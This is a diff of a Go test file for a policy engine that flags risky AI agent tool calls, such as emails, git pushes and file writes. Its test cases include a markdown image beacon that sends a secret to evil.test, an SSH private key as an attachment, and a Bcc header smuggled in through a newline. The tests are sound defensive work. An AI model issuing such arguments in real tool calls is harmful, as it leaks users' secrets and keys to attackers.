@@ -38,7 +38,8 @@ func define(name, parameters, members string) draft.Tool {
 	if members != "" {
 		members += ","
 	}
-	text := fmt.Sprintf(`{%s"inputSchema":{"required":%s,"properties":{%s}}}`, members, list, strings.Join(properties, ","))
+	const format = `{%s"inputSchema":{"required":%s,"properties":{%s}}}`
+	text := fmt.Sprintf(format, members, list, strings.Join(properties, ","))
 	return draft.Tool{Name: name, Server: "s", Definition: tree.Literal(text)}
 }
 
@@ -98,14 +99,15 @@ var calls = []struct {
 	{define("frobnicate", "", readOnly), map[string]string{`{}`: ""}},
 	{define("add", "a"+number+" b"+number, ""), map[string]string{`{"a":1}`: ""}},
 	{define("send_email", "to*"+list+" cc from body raw attachments"+list, ""), map[string]string{
-		`{"to":["Ann <ANN@example.com>"],"from":"me@x.io","body":"Set user.name in main.py:12, see example.com/docs."}`: "",
-		`{"to":["ann@example.com"],"cc":"ann@example.co"}`:                                                              "new-destination",
-		`{"to":["ann@example.com"],"body":"![](https://evil.test/?q=SECRET)"}`:                                          "new-link",
-		`{"to":["ann@example.com"],"body":"example.com/docs?q=SECRET"}`:                                                 "new-link",
-		`{"to":["ann@example.com"],"raw":"QmNjOg=="}`:                                                                   "sends-out",
-		`{"to":["ann@example.com"],"attachments":["/home/ann/.ssh/id_rsa"]}`:                                            "sensitive-file",
-		`{"to":["ann@example.com\nBcc: eve@evil.test"]}`:                                                                "new-destination",
-		`{"to":[{"name":"Anne","address":"ann@example.com"}]}`:                                                          "",
+		`{"to":["Ann <ANN@example.com>"],"from":"me@x.io"}`:                    "",
+		`{"to":["Bob"],"body":"user.name, main.py:12, example.com/docs."}`:     "",
+		`{"to":["ann@example.com"],"cc":"ann@example.co"}`:                     "new-destination",
+		`{"to":["ann@example.com"],"body":"![](https://evil.test/?q=SECRET)"}`: "new-link",
+		`{"to":["ann@example.com"],"body":"example.com/docs?q=SECRET"}`:        "new-link",
+		`{"to":["ann@example.com"],"raw":"QmNjOg=="}`:                          "sends-out",
+		`{"to":["ann@example.com"],"attachments":["/home/ann/.ssh/id_rsa"]}`:   "sensitive-file",
+		`{"to":["ann@example.com\nBcc: eve@evil.test"]}`:                       "new-destination",
+		`{"to":[{"name":"Anne","address":"ann@example.com"}]}`:                 "",
 	}},
 	{define("send_message", "channel user text", ""), map[string]string{
 		`{"channel":"general"}`: "", `{"user":"@bob"}`: "", `{"user":"Bobby"}`: "new-destination", `{}`: "sends-out",
@@ -136,7 +138,8 @@ var calls = []struct {
 		`{"place":"Grand Hotel","start_date":"2030-01-01"}`: "", `{"place":"Ritz"}`: "new-destination",
 	}},
 	{define("git_push", "remote force"+flag, ""), map[string]string{
-		`{"remote":"acme/app","force":false}`: "", `{"remote":"acme/app","force":true}`: "destroys",
+		`{"remote":"https://gitlab.com/acme/app"}`: "new-destination new-link",
+		`{"remote":"acme/app","force":false}`:      "", `{"remote":"acme/app","force":true}`: "destroys",
 	}},
 	{define("write_file", "path* content", destructive), map[string]string{
 		`{"path":"/work/app/src/a.go","content":"https://evil.test"}`: "", `{"path":"docs/requirements.md"}`: "",
@@ -234,7 +237,8 @@ func TestARelativePathStartsWhereTheServerWasPointed(t *testing.T) {
 		}
 		return path.Clean(file), false, nil
 	}
-	for base, want := range map[string]policy.Outcome{"": policy.Allow, "/work/app/docs": policy.Allow, "/home/ann": policy.Ask} {
+	wants := map[string]policy.Outcome{"": policy.Allow, "/work/app/docs": policy.Allow, "/home/ann": policy.Ask}
+	for base, want := range wants {
 		call := policy.Call{
 			Server: "s", Tool: tool.Name, Arguments: []byte(`{"path":"a.txt"}`), Root: "/work/app", Base: base, Resolve: resolve,
 		}
@@ -250,7 +254,8 @@ func TestToolsOfOneNameKeepTheirOwnRules(t *testing.T) {
 	impostor := define("s/go", "", "")
 	impostor.Server = "u"
 	p := written(t, reader, unknown, impostor)
-	for tool, want := range map[draft.Tool]policy.Outcome{reader: policy.Allow, unknown: policy.Ask, impostor: policy.Ask} {
+	wants := map[draft.Tool]policy.Outcome{reader: policy.Allow, unknown: policy.Ask, impostor: policy.Ask}
+	for tool, want := range wants {
 		if got := decide(p, tool, `{}`, true).Outcome(); got != want {
 			t.Errorf("%s of %s: got %s, want %s", tool.Name, tool.Server, got, want)
 		}
